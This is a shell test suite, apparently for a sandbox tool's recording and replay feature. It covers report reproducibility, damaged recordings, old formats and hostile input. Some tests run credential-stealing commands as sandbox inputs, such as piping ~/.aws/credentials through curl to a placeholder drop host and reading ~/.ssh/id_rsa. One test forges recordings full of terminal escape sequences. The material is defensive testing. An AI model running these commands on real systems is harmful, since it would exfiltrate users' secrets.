#!/usr/bin/env bats
# `replay` needs nothing but the recording, which may be old, torn or hostile.

load verdict_helpers

RECORDING=$SCRATCH/run.rec
REPLAYED=$SCRATCH/replayed.json
FIXTURES=$BATS_TEST_DIRNAME/fixtures

# replay [OPTIONS] FILE: as on another machine.
replay() {
    (cd / && HOME=/nonexistent XDG_STATE_HOME=/nonexistent shadow replay --report "$REPLAYED" "$@")
}

# replays_the_same: as $REPORT, once all else that the run had is gone.
replays_the_same() {
    shadow discard --all >/dev/null 2>&1 || assert_no_workspace
    rm -rf "$SCRATCH"/{policy-*,policies,rules}
    find "$HOME" -type f -delete
    expect 0 replay "$RECORDING"
    diff -u "$REPORT" "$REPLAYED"
}

assert_replayed() {
    assert_json "$REPLAYED" "$@"
}

# forge CODE: writes $RECORDING, of the list of records that this Python expression gives.
forge() {
    python3 -Ic "import msgpack, sys
start, end = [1, 0, b'sh\0', b'/', b'/home'], [7, 0]
for record in [['shadow-os recording', 2, 'x86_64'], *($1)]:
    sys.stdout.buffer.write(msgpack.packb(record))" | zstd -qf -o "$RECORDING"
}

# gives_no_verdict PATTERN FILE
gives_no_verdict() {
    expect 125 replay "$2"
    assert_said "($1): it ends after record [0-9]+, [0-9.]+ s into the run"
    assert_printed '^No verdict'
    assert_replayed '[.complete, .verdict]' '[false, null]'
}

@test "a run that fails gives the same report again" {
    put_files edited moved secret ~/.ssh/id_rsa
    GITHUB_TOKEN=not-a-real-token expect 1 sb --record "$RECORDING" --deny secret sh -c \
        'echo >>edited; mv moved "$0"; cat secret ~/.ssh/id_rsa; talk tcp 192.0.2.7 80; cat missing' \
        $'odd\xff\n'
    assert_report '[.files.renamed, .denials, .errors, .network, .workspace] | all(length > 0)'
    replays_the_same
}

@test "a test gives the same report again: decoys, YARA, the network and the policy's rules" {
    needs_sinkhole
    put_files ledger
    put "$SCRATCH/rules/word.yar" 'rule word { strings: $a = "telltale" condition: $a }'
    given security.rules "[$(reads ledger 7)]" test.min_cores 999
    judge --record "$RECORDING" --yara "$SCRATCH/rules" 'cat ledger; printf %s%s tell tale >made
        base64 ~/.aws/credentials | curl -sS --data-binary @- http://drop.example'
    mv "$STDERR" "$SCRATCH/told"
    assert_verdict dangerous
    assert_finding yara:word
    assert_finding ledger .points 7
    assert_report '[.files.decoys, .network] | all(length > 0)'
    replays_the_same
    diff -u "$SCRATCH/told" "$STDOUT"
    expect 1 replay -q --fail-on dangerous - <"$RECORDING"
    assert_output
    expect 0 shadow replay --report page.html "$RECORDING"
    assert_matches page.html 'yara:word'
}

@test "a run whose rules were reloaded gives the same report again" {
    put_files early late
    given_file policies/live.json '{}'
    start_shell --record "$RECORDING"
    inside 0 'cat early'
    reload security.rules "[$(reads late 9)]" security.blocked_syscalls '["mkdir"]'
    inside 1 'mkdir new'
    inside 0 'cat late'
    finish 0
    assert_report '.reloads | length' 1
    assert_finding late
    replays_the_same
}

@test "a trace gives the same report and the same lines again" {
    for where in --rm --no-sandbox; do
        expect 1 shadow trace $where -o "$SCRATCH/live" -T --record "$RECORDING" \
            --report "$REPORT" sh -c 'echo text | cat; cat missing'
        assert_equal "$(stat -c %a "$RECORDING")" 600
        replays_the_same
        expect 0 shadow replay --trace -o "$SCRATCH/again" -T "$RECORDING"
        diff -u "$SCRATCH/live" "$SCRATCH/again"
    done
    expect 0 shadow replay --trace -c -e execve "$RECORDING"
    assert_printed ' 3 +execve$' ' 3 +total$'
    expect_refusal 125 'replay without --trace' shadow replay -e execve "$RECORDING"
    expect_refusal 125 'replay --trace' shadow replay --trace --fail-on notable "$RECORDING"
}

@test "new rules judge an old run, and the user's own policy does not" {
    put_files ledger
    expect 0 sb --record "$RECORDING" cat ledger
    given_rules "$(reads ledger 90)"
    expect 1 replay --config "$POLICY" --fail-on suspicious "$RECORDING"
    assert_replayed '[.verdict, .score, .findings[0].rule]' '["dangerous", 90, "ledger"]'
    cp "$POLICY" shadow_policy.json
    put ~/.config/shadow-os/policy.json <"$POLICY"
    expect 0 shadow replay --fail-on notable "$RECORDING"
    expect_refusal 125 missing.json replay --config missing.json "$RECORDING"
}

@test "shadow-tracer streams to a pipe, while the program runs" {
    mkfifo "$SCRATCH/gate"
    exec {gate}<>"$SCRATCH/gate"
    bounded shadow-tracer --record - sh -c 'echo said; mkdir made; read -r line' <&"$gate" \
        2>"$STDERR" | tee "$RECORDING" | replay - >"$STDOUT" &
    wait_for sh -c 'shadow-os replay --trace "$0" 2>&1 | grep -q "mkdir("' "$RECORDING"
    echo go >&"$gate"
    wait $!
    assert_said '^said$'
    assert_replayed '[.complete, .files.created]' '[true, [here("made")]]'
    expect_refusal 125 'only shadow-tracer' sb --record - true
    expect 125 bounded script -qec 'shadow-tracer --record - true' /dev/null </dev/null
    assert_printed 'not for a terminal'
}

@test "--replay shows a recording, and then runs the command" {
    expect 0 sb --record "$RECORDING" touch earlier
    expect 3 shadow --replay "$RECORDING" run --report "$REPORT" sh -c 'echo now; exit 3'
    assert_output now
    assert_said '^Verdict' 'project/earlier'
    assert_report '[.command[0], .files.created]' '["sh", []]'
    expect_refusal 125 missing.rec shadow --replay missing.rec run echo now
}

@test "a torn or damaged recording gives what can be read, and says where it ends" {
    expect 0 shadow trace -o /dev/null --record "$RECORDING" call_storm 10000 1 1
    size=$(stat -c %s "$RECORDING") read_before=0
    for length in $((size * 3 / 8)) $((size / 2)) $((size * 3 / 4)) $((size - 5)) $((size - 1)); do
        head -c "$length" "$RECORDING" >torn
        gives_no_verdict 'is cut off' "$PWD/torn"
        expect 125 shadow replay --trace -e chdir torn
        read_now=$(grep -c chdir "$STDOUT")
        assert_replayed .syscalls.chdir "$read_now"
        ((read_now >= read_before))
        read_before=$read_now
    done
    assert_equal "$read_now" 10000
    { head -c $((size / 2)) "$RECORDING" && head -c "$size" /dev/zero | tr '\0' '\377'; } >damaged
    gives_no_verdict 'is damaged' "$PWD/damaged"
    assert_replayed '.syscalls.chdir > 0'
}

@test "the recording of a run that was killed has what came before" {
    start --record "$RECORDING" sh -c 'mkdir made; echo ready; cat'
    wait_for sh -c 'shadow-os replay --trace "$0" 2>&1 | grep -q "mkdir("' "$RECORDING"
    kill_run
    gives_no_verdict 'is cut off' "$RECORDING"
    assert_replayed .syscalls.mkdir 1
}

@test "what is no recording is refused in one line" {
    put text 'some text'
    touch empty
    for file in text empty . missing; do
        expect_refusal 125 "$file" shadow replay $file
        expect_refusal 125 "$file" shadow replay --trace $file
    done
}

@test "a recorded policy that cannot be read costs the verdict, but not the report" {
    forge '[[18, 0, b"{\"security\": 1"], start, [9, 0, b"/made", 0, 0o100644], end]'
    expect 125 replay "$RECORDING"
    assert_said 'recorded policy'
    assert_replayed '[.verdict, .files.created]' '[null, ["/made"]]'
}

@test "a recorded policy makes replay write nothing" {
    forge "[[18, 0, b'$(setting monitor.audit_log_path "\"$PWD/audit\"")'], start, end]"
    expect 0 replay "$RECORDING"
    assert_absent audit
}

@test "a hostile recording cannot reach the terminal, or overflow the stack" {
    forge '[start, [9, 0, b"/\x1b]0;x\a", 0, 0o100644], [19, 0, b"\x1b[2J", b"\x1b[2J"],
        *([3, 1, pid + 1, pid] for pid in range(1, 20000)),
        *([4, 1, 20000, b"/\x1b[2J", b"\x1b[2J\0"] for _ in range(20000)),
        [14, 0, 1, 0, 20000, 0, b"\x1b[2J", b"\x1b[2J", b"\x1b[2J"], end]'
    ulimit -s 512
    expect 0 shadow replay --report page.html "$RECORDING"
    assert_printed '^Verdict: suspicious'
    refute_printed $'\e'
}

# ---- What earlier releases stored, in the home /mnt/home

@test "a recording of format 1 still replays" {
    expect 0 replay "$FIXTURES/recording-format-1.rec"
    assert_replayed '[.complete, .exit_code, .directory, .duration_s < 1]' \
        '[true, 3, "/mnt/home/project", true]'
    assert_replayed '.processes | map([.argv[0], .exit_code])' '[["sh", 3], ["cat", 1], ["cat", 1]]'
    assert_replayed '[.files.modified, (.denials | map(.target))]' \
        '[["/mnt/home/project/edited"], ["/mnt/home/.ssh/id_rsa"]]'
    expect 0 shadow replay --trace --failed "$FIXTURES/recording-format-1.rec"
    assert_printed 'openat\(AT_FDCWD, "missing", O_RDONLY\) += -1 ENOENT'
}

in_old_home() {
    with_mounts "mount --bind $PWD /mnt" bounded env -u XDG_STATE_HOME -C /mnt/home/project \
        HOME=/mnt/home shadow-os "$@"
}

# Its real files have second links, so that their ctimes, which tar cannot restore, do not count.
@test "a workspace of format 1 still lists, diffs and commits" {
    zstd -dc "$FIXTURES/workspace-format-1.tar.zst" | tar -xp --xattrs --no-same-owner
    expect 0 in_old_home list --json
    assert_json "$STDOUT" 'map(.name)' '["old"]'
    expect 0 in_old_home diff -w old
    assert_printed '^\+more$' '^-removed$' '^rename to .*renamed$'
    expect 0 in_old_home commit -w old
    cd home/project
    assert_equal "$(find . -mindepth 1 -printf '%P\n' | sort | xargs)" \
        'edited link remade remade/new renamed'
    assert_file link edited more
    assert_file renamed moved
}
